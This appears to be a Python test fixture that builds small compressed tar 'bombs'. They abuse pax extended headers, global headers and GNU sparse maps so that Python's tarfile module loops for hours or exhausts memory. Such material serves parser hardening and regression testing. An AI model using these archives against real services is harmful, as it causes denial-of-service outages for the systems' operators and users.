"""Small archives that would keep `tarfile` busy for hours, or have it take all memory."""

import gzip
import tarfile

END = bytes(1024)
_ZEROS = gzip.compress(bytes(1 << 20))


def header(name, size=0, kind=tarfile.REGTYPE, link=""):
    member = tarfile.TarInfo(name)
    member.size, member.type, member.linkname = size, kind, link
    return member.tobuf(tarfile.GNU_FORMAT)


def padded(data):
    return data + bytes(-len(data) % 512)


def extended(data, kind=tarfile.XHDTYPE):
    return header("pax", len(data), kind) + padded(data)


def pax(fields, kind=tarfile.XHDTYPE):
    records = [f" {name}={value}\n".encode() for name, value in fields.items()]
    return extended(b"".join(b"%06d%b" % (len(record) + 6, record) for record in records), kind)


def sparse(name, size, layout, stored):
    return pax({"GNU.sparse.size": size, "GNU.sparse.map": layout}) + header(name, stored)


def _packed(*pieces):
    """A number stands for that many megabytes of zeros."""
    return b"".join(_ZEROS * p if isinstance(p, int) else gzip.compress(p) for p in (*pieces, END))


def _many_names(count):
    return dict.fromkeys(map(hex, range(count)), "")


BOMBS = {
    "digits": lambda: _packed(pax({"comment": "1" * 250_000}), header("a")),
    "overlapping fields": lambda: _packed(extended(b"2 " * 125_000 + b"=\n"), header("a")),
    "global fields": lambda: _packed(
        pax(_many_names(15_000), tarfile.XGLTYPE), header("a") * 20_000
    ),
    "many fields": lambda: gzip.compress(pax(_many_names(15_000)) + header("a")) * 2000,
    "an endless sparse map": lambda: (
        gzip.compress(
            pax({"GNU.sparse.major": 1, "GNU.sparse.minor": 0}) + header("a") + b"9" * 511 + b"\n"
        )
        + gzip.compress(b"999\n" * (1 << 18)) * 500
    ),
    "data that no size owns": lambda: _packed(sparse("a", 0, "0,0", 20_000 << 20), 20_000),
    "a loop": lambda: _packed(header("a", 20 << 20), 20, sparse("b", 0, "0,0", -1536)),
    "a map past the data": lambda: _packed(sparse("a", 1 << 20, "0,1048576", 0)),
}
